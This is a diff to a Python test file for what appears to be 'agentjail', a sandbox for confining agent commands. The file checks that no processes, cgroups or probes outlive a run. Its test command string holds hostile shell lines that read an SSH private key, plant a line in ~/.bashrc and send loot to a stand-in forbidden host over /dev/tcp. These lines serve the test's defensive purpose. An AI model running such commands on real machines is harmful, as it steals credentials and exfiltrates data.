@@ -1,17 +1,21 @@
 """A busy, prying command, and what must be true of the machine whatever befalls its run."""
 
 import json
+import os
 import subprocess
+from pathlib import Path
 
 from harness.account import PATIENCE
+from harness.internet import CA_FILE
 from harness.machine import BIN, wait_until
+from launcher.checks import is_running
 
 ROUND = """
 cat ~/.ssh/id_ed25519 >>loot
 echo planted >>~/.bashrc
 chmod 666 ~/.bashrc
 echo loot >/dev/tcp/{forbidden}/443
-curl -s -m {seconds} https://allowed.test/ >>answers
+curl -s -m {seconds} --cacert {authority} https://allowed.test/ >>answers
 echo >>rounds
 """
 
@@ -25,7 +29,8 @@ class Scene:
         self.allowed = internet.https("allowed.test")
         self.forbidden = internet.tcp("forbidden.test", 443)
         self.flags = ("--allow-host", "allowed.test")
-        self.round = ROUND.format(forbidden=self.forbidden.address, seconds=int(20 * PATIENCE))
+        self.round = ROUND.format(forbidden=self.forbidden.address, seconds=int(20 * PATIENCE),
+                                  authority=CA_FILE)
         # One loop is the command's own; the other is a daemon's, in another session.
         account.write("loop", f"exec &>/dev/null; until [ -e stop ]; do {self.round} done")
         self.command = "setsid -f bash loop; exec bash loop"
@@ -66,15 +71,39 @@ def finish(process):
 def check_nothing_is_left(account):
     wait_until(lambda: "populated 0" in (account.cgroup / "cgroup.events").read_text(),
                "the run's processes to end", 30 * PATIENCE)
+    # One that the observer made goes a moment after the run.
+    wait_until(lambda: not any(account.cgroup.glob("agentjail-observed-*")), "the observer's cgroup to go")
     assert [entry for entry in account.cgroup.iterdir() if entry.is_dir()] == []
     assert list(account.runs.parent.glob("live/*")) == []
     assert list(account.home.glob("tmp/agentjail-*")) == []
 
 
+def probe_definitions(observer):
+    """Only kernels without uprobe_multi have any."""
+    return list(Path("/sys/kernel/tracing/events/agentjail").glob(f"p{observer.pid}_*"))
+
+
+def check_observer_is_idle(observer):
+    observer.wait_for_no_workers()
+    wait_until(lambda: observer.probes() == 0 and not probe_definitions(observer), "the probes to go",
+               60 * PATIENCE)
+
+
+def check_observer_is_gone(observer, workers):
+    wait_until(lambda: not any(map(is_running, [observer.pid, observer.spawner, *workers])),
+               "the observer's processes to end", 60 * PATIENCE)
+    assert probe_definitions(observer) == []
+
+
+def withhold_cgroup(account):
+    """Its jails then have none, unless the observer makes one."""
+    os.chown(account.cgroup, 0, 0)
+
+
 def open_record(folder):
     """agentjail-report's summary of a run."""
-    result = subprocess.run([BIN / "agentjail-report", "report", "--format", "json", folder], capture_output=True,
-                            timeout=60 * PATIENCE)
+    result = subprocess.run([BIN / "agentjail-report", "report", "--format", "json", folder],
+                            capture_output=True, timeout=60 * PATIENCE)
     assert result.returncode == 0, result.stderr
     return json.loads(result.stdout)
 
